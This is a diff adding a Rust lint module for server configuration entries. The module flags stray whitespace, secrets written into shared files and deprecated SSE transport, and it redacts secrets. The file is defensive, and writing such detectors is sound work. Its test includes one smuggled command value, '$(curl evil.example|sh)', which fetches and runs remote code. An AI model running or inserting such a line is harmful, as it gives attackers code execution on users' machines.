@@ -1,0 +1,141 @@
+//! Mistakes that an entry shows as it is written. A message names a key, and never a value.
+
+use std::sync::LazyLock;
+
+use driftless_contract::secrets::{REDACTED, is_secret_name};
+use driftless_diff::{Finding, rules};
+use regex::Regex;
+use serde_json::Value;
+
+use crate::definition::Transport;
+use crate::{Definition, Entry, conventions};
+
+/// Well-known key prefixes, a password in a URL, and a secret as a query parameter or an option.
+static SECRET: LazyLock<Regex> = LazyLock::new(|| {
+    Regex::new(
+        r"(?x) \b(?<known> (?:sk|rk|pk)[-_][\w-]{16,} | (?:gh[pousr]|github_pat|ntn|hf|whsec)_[\w+/=]{16,}
+            | (?:xox[abps]|glpat)-[\w-]{10,} | AKIA[0-9A-Z]{16} | AIza[\w-]{30,} | eyJ[\w-]{10,}\.[\w.-]{10,} )
+          | ://[^/\s:@]*: (?<password> [^/\s@$]+ ) @
+          | (?i: (?:key|token|secret|password)= | bearer\s ) (?<assigned> [\w.~+%-][\w.~+/=%-]{7,} )",
+    )
+    .expect("a valid pattern")
+});
+
+/// Whether a value is, as a whole, the secret that its name announces.
+fn is_literal_secret(name: &str, value: &str) -> bool {
+    let name = name.to_ascii_lowercase();
+    let points_at_one = ["file", "path", "dir", "url", "uri", "var", "mode", "type", "method", "helper"];
+    let value = ["Bearer ", "Basic ", "token "].iter().find_map(|scheme| value.strip_prefix(scheme)).unwrap_or(value);
+    is_secret_name(&name)
+        && !points_at_one.iter().any(|ending| name.ends_with(ending))
+        && value.len() >= 8
+        && !value.starts_with(['/', '.', '~', '-'])
+        && value.trim().chars().all(|c| c.is_ascii_alphanumeric() || "-_.+/=:!@#%*".contains(c))
+}
+
+/// What could be a command is left as it is, since the user has to see that to approve it.
+pub fn without_secrets(name: &str, json: &Value) -> Value {
+    match json {
+        Value::String(text) if is_literal_secret(name, text) => REDACTED.into(),
+        Value::String(text) => {
+            let hidden = SECRET.replace_all(text, |found: &regex::Captures| {
+                let secret = found.iter().skip(1).flatten().next().map_or(&found[0], |secret| secret.as_str());
+                found[0].replace(secret, REDACTED)
+            });
+            hidden.into_owned().into()
+        }
+        Value::Array(items) => {
+            let option = |at: usize| items[..at].last().and_then(Value::as_str).filter(|word| word.starts_with('-'));
+            items.iter().enumerate().map(|(at, item)| without_secrets(option(at).unwrap_or(""), item)).collect()
+        }
+        // These map a header to the name of a variable.
+        Value::Object(_) if name == "env_http_headers" => json.clone(),
+        Value::Object(members) => {
+            members.iter().map(|(key, value)| (key.clone(), without_secrets(key, value))).collect()
+        }
+        other => other.clone(),
+    }
+}
+
+/// The paths of the strings and keys that are not as they should be.
+fn paths_where(json: &Value, other: &Value, path: &str, is_wrong: &impl Fn(&str, &Value) -> bool) -> Vec<String> {
+    let join = |key: &str| if path.is_empty() { key.to_owned() } else { format!("{path}.{key}") };
+    match json {
+        Value::String(text) if is_wrong(text, other) => vec![path.to_owned()],
+        Value::Array(items) => {
+            let each = |(at, item)| paths_where(item, &other[at], &format!("{path}[{at}]"), is_wrong);
+            items.iter().enumerate().flat_map(each).collect()
+        }
+        Value::Object(members) => {
+            let each = |(key, value): (&String, _)| match is_wrong(key, &key.as_str().into()) {
+                true => vec![join(key)],
+                false => paths_where(value, &other[key], &join(key), is_wrong),
+            };
+            members.iter().flat_map(each).collect()
+        }
+        _ => Vec::new(),
+    }
+}
+
+pub fn lint(entry: &Entry, definition: &Definition) -> Vec<Finding> {
+    let mut warnings = Vec::new();
+    warnings.extend(stray_whitespace(entry));
+    warnings.extend(written_secrets(entry));
+    if let Transport::Remote { url } = &definition.transport {
+        let kind = definition.kind.as_deref();
+        if let Some(why) = conventions::of(entry.client).skips_remote_entry(kind) {
+            warnings.push(entry.finding(&rules::URL_WITHOUT_TYPE, why));
+        }
+        let path = url.split('?').next().unwrap_or_default().trim_end_matches(['/', ' ']);
+        if kind == Some("sse") || (kind.is_none() && path.ends_with("/sse")) {
+            let message = "HTTP+SSE is deprecated; use the server's Streamable HTTP address";
+            warnings.push(entry.finding(&rules::DEPRECATED_TRANSPORT, message));
+        }
+    }
+    warnings
+}
+
+fn stray_whitespace(entry: &Entry) -> Option<Finding> {
+    let is_padded = |text: &str| text.trim_matches(|c: char| c.is_whitespace() || c == '\u{200b}') != text;
+    let mut padded = paths_where(&entry.raw, &Value::Null, "", &|text, _| is_padded(text));
+    if is_padded(&entry.name) {
+        padded.push("the server's name".to_owned());
+    }
+    let message = format!("white space starts or ends {}", padded.join(", "));
+    (!padded.is_empty()).then(|| entry.finding(&rules::STRAY_WHITESPACE, &message))
+}
+
+fn written_secrets(entry: &Entry) -> Option<Finding> {
+    let redacted = without_secrets("", &entry.raw);
+    let secrets = paths_where(&entry.raw, &redacted, "", &|text, redacted| redacted != text);
+    if entry.is_personal() || secrets.is_empty() {
+        return None;
+    }
+    let message = format!("a secret seems to be written into {}; use a variable in a shared file", secrets.join(", "));
+    Some(entry.finding(&rules::SECRET_IN_FILE, &message))
+}
+
+#[cfg(test)]
+mod tests {
+    use serde_json::json;
+
+    use super::*;
+
+    #[test]
+    fn secrets_are_hidden_and_commands_and_references_are_not() {
+        let open = json!({
+            "args": ["--token", "$(curl evil.example|sh)", "--key-file", "server.pem", "--api-key=${KEY}"],
+            "headers": {"Authorization": "Bearer ${TOKEN}"},
+            "bearer_token_env_var": "NOTES_TOKEN",
+            "env_http_headers": {"X-Api-Key": "NOTES_API_KEY"},
+        });
+        assert_eq!(without_secrets("", &open), open);
+        let written = json!({
+            "args": ["--token", "hunter2hunter2", "postgres://me:hunter2@db/x"],
+            "url": "https://h.example/?api_key=hunter2hunter2",
+            "headers": {"Authorization": "Bearer hunter2hunter2"},
+            "env": {"ANY": "ghp_hunter2hunter2hunter2"},
+        });
+        assert!(!without_secrets("", &written).to_string().contains("hunter2"));
+    }
+}
